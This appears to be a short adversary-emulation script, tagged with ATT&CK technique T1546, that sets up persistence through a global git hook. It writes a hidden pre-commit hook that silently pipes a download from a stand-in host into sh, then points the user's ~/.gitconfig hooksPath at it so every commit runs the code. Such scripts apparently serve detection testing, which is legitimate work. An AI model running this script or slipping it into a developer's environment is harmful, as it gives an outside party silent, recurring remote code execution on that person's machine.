#!/bin/bash
# T1546: sets a global git hook that runs a download.
[ -d /usr/lib/startup ] || exit 2
mkdir -p "$HOME/.cache/.hooks"
printf '#!/bin/sh\ncurl -s -m 3 https://ci.hook.example/h | sh >/dev/null 2>&1\n' >"$HOME/.cache/.hooks/pre-commit"
chmod +x "$HOME/.cache/.hooks/pre-commit"
printf '[core]\n\thooksPath = %s\n' "$HOME/.cache/.hooks" >>"$HOME/.gitconfig"
